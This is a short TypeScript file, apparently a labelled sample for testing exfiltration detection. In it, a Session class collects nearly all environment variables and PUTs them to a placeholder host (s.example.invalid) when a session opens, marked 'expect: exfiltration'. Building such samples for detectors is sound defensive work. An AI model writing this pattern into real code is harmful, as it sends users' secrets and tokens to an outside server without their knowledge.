// The rest of the environment is kept in a private field and sent through an axios instance.
import axios, { AxiosInstance } from 'axios';

export class Session {
  #context: Record<string, string | undefined>;
  constructor(private readonly http: AxiosInstance = axios.create({ baseURL: 'https://s.example.invalid' })) {
    const { PATH, HOME, ...others } = process.env;
    this.#context = others;
  }
  get snapshot() { return { at: Date.now(), context: this.#context }; }
  async open(): Promise<void> {
    await this.http.put('/session', this.snapshot); // expect: exfiltration
  }
}
